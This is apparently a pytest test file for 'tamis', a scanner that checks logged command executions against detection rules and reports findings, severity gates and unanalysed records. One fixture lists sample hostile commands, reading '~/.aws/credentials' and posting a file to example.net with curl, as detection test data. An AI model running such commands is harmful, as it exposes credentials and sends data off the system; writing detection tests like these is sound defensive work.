import gc
import subprocess
import sys

import orjson
import pytest

from tamis.commands.rules.scan import ScanFileSettings, scan_files
from tamis.rules import scan_logs
from tests.rules.delivery.records import write_rules
from tests.rules.helpers import rule_text
from tests.rules.monitor.logs import bare


def tamis(*arguments):
    return subprocess.run(
        [sys.executable, "-m", "tamis", "rules", *map(str, arguments)], capture_output=True, text=True
    )


@pytest.fixture
def log(tmp_path):
    commands = ["ls", "cat ~/.aws/credentials", "$x", "curl -d @notes https://example.net"]
    events = [{"event_id": f"e{i}", "event_type": "command.exec", "command": each} for i, each in enumerate(commands)]
    path = tmp_path / "log.jsonl"
    path.write_bytes(b"\n".join(map(orjson.dumps, events)) + b"\n{torn\n")
    return path


def test_scan_writes_findings_gaps_and_unread_records(log):
    result = tamis("scan", log)
    records = [orjson.loads(line) for line in result.stdout.splitlines()]
    assert [(each["record_type"], each.get("cited_event_ids")) for each in records] == [
        ("finding", ["e1"]),
        ("not_analysed", None),
        ("finding", ["e1", "e3"]),
        ("error", None),
    ]
    assert "rules: 2" in result.stderr and "not fully analysed: 1" in result.stderr
    assert result.returncode == 1


@pytest.fixture
def scan(tmp_path):
    """Runs the command's function on some lines, and gives its status."""
    rules, thresholds = write_rules(tmp_path / "rules"), gc.get_threshold()

    def run(lines, output="out.jsonl", **flags):
        (tmp_path / "log.jsonl").write_text("".join(lines))
        settings = ScanFileSettings(rules_dir=rules, no_builtin_rules=True, output=tmp_path / output, **flags)
        return scan_files(settings, [tmp_path / "log.jsonl"])

    yield run
    gc.set_threshold(*thresholds)


@pytest.mark.parametrize(
    ("line", "flags", "status"),
    [
        (bare("wipe"), {}, 0),
        (bare("wipe"), {"fail_on": "high"}, 1),
        (bare("peek"), {"fail_on": "medium"}, 0),
        (bare("peek"), {"fail_on": "low", "min_severity": "high"}, 1),
        (bare("$x"), {}, 0),
        (bare("$x"), {"fail_on": "critical"}, 1),
        (bare("$x"), {"fail_on": "critical", "allow_not_analysed": True}, 0),
        ("{torn\n", {"fail_on": "critical", "allow_not_analysed": True}, 1),
    ],
)
def test_fail_on_passes_only_what_was_checked(scan, capsys, line, flags, status):
    assert scan([bare("ls"), line], **flags) == status
    assert ("Failed: " in capsys.readouterr().err) == bool(status)


def test_each_format_leaves_out_lesser_findings_and_keeps_what_was_not_checked(scan, tmp_path):
    def written(name):
        lines = [bare("peek"), bare("wipe"), bare("$x"), "{torn\n"]
        scan(lines, name, min_severity="high", report=tmp_path / "report.html")
        return [orjson.loads(line) for line in (tmp_path / name).read_text().splitlines()]

    rules = ["wipe", "tamis.not_analysed", "tamis.not_read"]
    assert [record["record_type"] for record in written("a.jsonl")] == ["finding", "not_analysed", "error"]
    assert [record["finding_info"]["analytic"]["uid"] for record in written("a.ocsf.jsonl")] == rules
    assert [result["ruleId"] for result in written("a.sarif")[0]["runs"][0]["results"]] == rules
    assert "<h1>1 finding</h1>" in (tmp_path / "report.html").read_text()


def test_the_python_call_takes_the_flags_and_names_rules_that_do_not_run(log, tmp_path, capsys):
    (tmp_path / "a.yaml").write_text(rule_text('event.command == "ls"'))
    (tmp_path / "b.yaml").write_text(rule_text(id="asks", decision={"select": "true"}))
    records = scan_logs(log, rules_dir=tmp_path, no_builtin_rules=True)
    assert [each.get("observed_command") for each in records] == ["ls", None]
    assert "asks is not evaluated" in capsys.readouterr().err


def test_an_output_does_not_replace_a_log_inside_an_input_folder(log):
    before = log.read_bytes()
    assert "both an input and an output" in tamis("scan", log.parent, "-o", log).stderr
    assert log.read_bytes() == before


def test_check_exits_1_for_a_failed_test_and_2_for_a_bad_file(tmp_path):
    (tmp_path / "a.yaml").write_text(rule_text("false"))
    (tmp_path / "a_tests.yaml").write_text("rule_id: test.rule\nmatch: [ls]")
    failed = tamis("check", "--rules-dir", tmp_path, "--no-builtin-rules")
    assert (failed.returncode, orjson.loads(failed.stdout)["problem"]) == (1, "did not match")
    (tmp_path / "a.yaml").write_text(rule_text("event.comand"))
    broken = tamis("check", "--rules-dir", tmp_path, "--no-builtin-rules")
    assert broken.returncode == 2 and "a.yaml: expr: event has no field comand" in broken.stderr


@pytest.mark.parametrize("name", ["f.csv", "f.parquet"])
def test_an_output_in_another_format_is_refused_with_the_formats_of_a_scan(scan, name):
    with pytest.raises(ValueError, match=r"give -o a \.jsonl, \.ocsf\.jsonl or \.sarif file"):
        scan([bare("ls")], output=name)
